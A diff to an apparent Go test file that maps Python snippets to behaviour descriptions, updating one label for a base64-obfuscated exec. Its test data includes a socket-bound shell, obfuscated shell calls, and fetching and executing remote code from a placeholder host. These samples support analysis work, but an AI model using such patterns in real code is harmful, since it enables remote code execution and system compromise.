@@ -99,7 +99,7 @@ func pythonExamples() []example {
 		{`c, _ = socket.socket().accept(); c.send(b'x'); subprocess.call('sh', stdin=c)`, "attach ?:? | exec sh given ? !"},
 		// Code in strings.
 		{`exec("os.remove('a')")`, "delete a"},
-		{`exec(base64.b64decode('b3MucmVtb3ZlKCdhJyk=').decode())`, "delete a"},
+		{`exec(base64.b64decode('b3MucmVtb3ZlKCdhJyk=').decode())`, "decode | evaluate <0 | delete a"},
 		{`os.system(bytes.fromhex('6c73').decode() + codecs.decode(' n', 'rot13'))`, "shell ls a !"},
 		{`exec(zlib.decompress(x))`, "decode | evaluate ? <0"},
 		{`exec(requests.get('https://a.example').text)`, "fetch https://a.example | evaluate ? <0"},
